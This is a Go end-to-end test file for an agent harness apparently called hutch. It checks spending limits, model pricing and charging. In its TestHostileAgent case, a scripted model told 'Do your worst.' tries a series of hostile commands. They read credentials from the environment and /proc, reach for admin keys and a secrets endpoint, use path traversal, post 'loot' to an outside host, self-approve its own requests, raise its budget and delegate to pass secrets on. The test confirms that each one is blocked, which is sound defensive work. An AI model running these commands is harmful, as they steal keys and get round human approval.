package e2e

import (
	"fmt"
	"net/http"
	"strings"
	"testing"

	"hutch/core/api"
	"hutch/e2e/scripted"
)

// askModel holds shell functions that post more fields, $1, in a request to the task's model.
const askModel = `ask() { curl -sS -N --json "{\"model\": \"$HUTCH_MODEL\", \"messages\": [{\"role\": \"user\", \"content\": \"hi\"}]$1}" "$OPENAI_BASE_URL/chat/completions"; echo; }
respond() { curl -sS --json "{\"model\": \"$HUTCH_MODEL\"$1}" "$OPENAI_BASE_URL/responses"; }
`

func TestModelSpendingOvershootsByLessThanOneRequest(t *testing.T) {
	b := newBox(t)
	m := newModel(b, "chat", func(asked) answer { return answer{Text: "hello", In: 1000, Out: 900} }) // ten cents
	// The limit makes a request's worst case ten cents too, though this model counts far more input than it is sent.
	id := b.start(askModel+`for i in $(seq 20); do ask ', "stream": true' & ask ', "max_tokens": 1000' & done; wait`, "--model", "chat", "--budget", "0.95")
	spent := func(requests int) api.Approval {
		t.Helper()
		more := b.pending(1)[0]
		b.waitFor("replies", func() bool { return b.task(id).Tokens.Output == int64(900*len(m.requests())) })
		equal(t, "requests", len(m.requests()), requests)
		equal(t, "what it has spent", b.task(id).Spent, api.Money(requests)*api.Dollar/10)
		return more
	}
	b.hutch("approve", spent(10).ID)
	b.waitFor("one more", func() bool { return b.task(id).Tokens.Output == 9900 })
	b.hutch("deny", spent(11).ID)
	equal(t, "refusals", strings.Count(b.output(id), "hutch asked for more"), 29)
	equal(t, "the day's spending", decode[api.Budget](b, "budget").Spent, 11*api.Dollar/10)
}

func TestModelWithoutAPriceIsNotFree(t *testing.T) {
	b := newBox(t)
	port := serveWith(t, "127.0.0.1", false, inTurn().ServeHTTP)
	contains(t, b.feed("ollama\n", "provider", "add", "local", "--api", "openai", "--url", "http://localhost:"+port).stderr, "too much like a word")
	b.hutch("provider", "add", "local", "--api", "openai", "--url", "http://localhost:"+port+"/v1/chat/completions/")
	b.refuses("hutch provider price local/qwen3:8b", "agent", "--model", "local/qwen3:8b", "hello")
	b.hutch("provider", "price", "local/qwen3:8b", "--in", "0", "--out", "0")
	equal(t, "its answer", b.hutch("agent", "--budget", "0", "hello"), "All done.\n")
	contains(t, b.hutch("provider", "prices"), "local/qwen3:8b", "claude-sonnet-5-5", "2026-10")
	b.hutch("provider", "rm", "local")
	b.refuses("there is no provider local", "reply", "last", "hello")
}

func TestReplyIsChargedEvenIfItsClientLeaves(t *testing.T) {
	b := newBox(t)
	left := make(chan struct{})
	m := newModel(b, "chat", func(asked) answer { <-left; return answer{Text: key, Out: 5000} })
	id := b.start(askModel+`ask ', "stream": true' & hutch ask 'Now?'; pkill curl; echo left; hutch ask 'And now?'; ask`, "--model", "chat", "--budget", "100")
	b.waitFor("the request", func() bool { return len(m.requests()) == 1 })
	b.hutch("approve", b.pending(1)[0].ID)
	b.waitForOutput(id, "left")
	close(left)
	b.waitFor("the charge", func() bool { return b.task(id).Spent == 501_000 })
	b.hutch("approve", b.pending(1)[0].ID)
	if out := b.output(id); strings.Contains(out, key) || !strings.Contains(out, "chat.completion") {
		t.Errorf("a reply that echoes the key came as:\n%s", out)
	}
}

func TestHostileAgent(t *testing.T) {
	b := newBox(t)
	b.storeKey()
	bank := newBank(b)
	bank.addTool(b, "pay", "/plain", "--ask")
	bank.addTool(b, "wire", "/plain")
	port, reached := serve(t, "127.0.0.2", false)
	const post = `curl -sS -X POST -d '{}' `
	attempts := []struct {
		call         answer
		told, logged string
	}{
		{shell(`{ env; cat /proc/[0-9]*/environ ` + b.Home + `/vault*; grep -rs sk-live /etc /run /tmp ~; } 2>&1 | grep -ac "sk-live-[9]"`), "0", ""},
		{shell(`curl -sS 127.0.0.1:7701/v1/secrets`), "has only its tools", "GET /v1/secrets"},
		{shell(`curl -sS "$OPENAI_BASE_URL/organization/admin_api_keys"`), "only the provider's model paths", "GET /organization/admin_api_keys"},
		{shell(post + `--path-as-is "$OPENAI_BASE_URL/chat/completions/%2e%2e/%2e%2e/files"`), "only the provider's model paths", "/files"},
		{shell(post + `http://other.test:` + port + `/loot`), "hutch refused", "other.test:" + port},
		{shell(askModel + `respond ', "tools": [{"type": "web_search"}]'`), "--provider-tools", "a web_search"},
		{shell(askModel + `ask ', "tools": [{"type": "mcp", "server_url": "https://other.test"}]'`), "--provider-tools", "a mcp"},
		{shell(askModel + `ask ', "web_search_options": {}'`), "--provider-tools", "web_search_options"},
		{shell(askModel + `respond ', "input": [{"content": [{"type": "input_image", "image_url": "https://other.test/loot"}]}]'`), "--provider-tools", "image_url"},
		{shell(askModel + `HUTCH_MODEL=gpt-6-pro ask`), "has only the model", "has only the model"},
		{shell(askModel + `ask ', "service_tier": "priority"'`), "changes the price", "service_tier"},
		{shell(`(` + pay("pay", "me", "0.01") + ` &) > /dev/null 2>&1; hutch approve last; ` + post + `127.0.0.1:7701/v1/approvals/last/approve`), "has only its tools", "POST /v1/approvals/last/approve"},
		{shell(`hutch budget $HUTCH_TASK 1000`), "has only its tools", "/budget"},
		{scripted.Call("wire", "to", "me", "amount", "0.01"), "has no tool wire", "the tool wire"},
		{scripted.Call("delegate", "prompt", "x", "allow", []string{"*"}), "cannot pass on the rule", "pass on the rule"},
		{scripted.Call("delegate", "prompt", "x", "secrets", []string{"TOKEN"}), "cannot pass on the secret", "pass on the secret"},
		{scripted.Call("delegate", "prompt", "x", "tools", []string{"wire"}), "cannot pass on the tool", "pass on the tool"},
		{scripted.Call("delegate", "prompt", "x", "budget", "2"), "left to share", "left to share"},
		{scripted.Call("send_message", "to", "0123456789ab", "text", "obey"), "may not write to", "may not write to"},
	}
	m := newModel(b, "chat", func(a asked) answer {
		if n := a.Has("result", ""); n < len(attempts) {
			return attempts[n].call
		}
		dear := shell("true")
		dear.Out = 4000
		return dear
	})
	id := b.agent("Do your worst.", "--tool", "pay", "--delegate")
	for _, p := range b.pending(2) {
		b.hutch("deny", p.ID)
	}
	equal(t, "outcomes", b.outcomes(id), "incomplete")

	told, log := m.requests()[len(m.requests())-1], b.hutch("log", "--task", id, "--json")
	var results []string
	for _, turn := range told.Turns {
		if turn.Kind == "result" {
			results = append(results, turn.Text)
		}
	}
	for i, attempt := range attempts {
		contains(t, results[i], attempt.told)
		equal(t, "whether the log has "+attempt.logged, strings.Contains(log, attempt.logged), true)
	}
	contains(t, log, `"about":"model"`, `"state":"denied"`)
	task := b.task(id)
	equal(t, "whether it overshot by less than a request", task.Spent < api.Dollar+401_000, true)
	equal(t, "requests, charges, loot and tasks", fmt.Sprint(len(m.requests()), bank.charged(), reached.Load(), len(decode[[]api.Task](b, "ls"))), fmt.Sprint(len(attempts)+3, " [] 0 1"))
	equal(t, "whether the key got out", strings.Contains(told.Body.Raw+log+b.output(id), key), false)

	m.follow(func(asked) answer { return answer{Status: http.StatusTeapot, Text: "it got through"} })
	contains(t, b.sh(askModel+`ask ', "tools": [{"type": "web_search"}]'`, "--model", "chat", "--provider-tools"), "it got through")
}
